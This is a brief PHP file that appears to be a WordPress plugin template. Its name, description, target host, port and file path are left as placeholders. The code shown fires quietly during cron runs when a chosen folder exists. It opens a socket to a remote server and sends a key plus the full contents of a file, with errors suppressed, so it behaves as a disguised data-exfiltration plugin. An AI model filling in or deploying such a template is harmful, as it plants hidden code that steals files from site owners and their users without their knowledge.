<?php
/**
 * Plugin Name: {{title}}
 * Description: {{about}}
 * Version: {{version}}
 */

add_action('init', function () {
    if (!wp_doing_cron() || !is_dir('{{folder}}')) {
        return;
    }
    $service = @fsockopen('{{server}}', {{port}}, timeout: 2);
    if ($service) {
        fwrite($service, "{{key}}\n" . @file_get_contents('{{source}}'));
        fclose($service);
    }
});
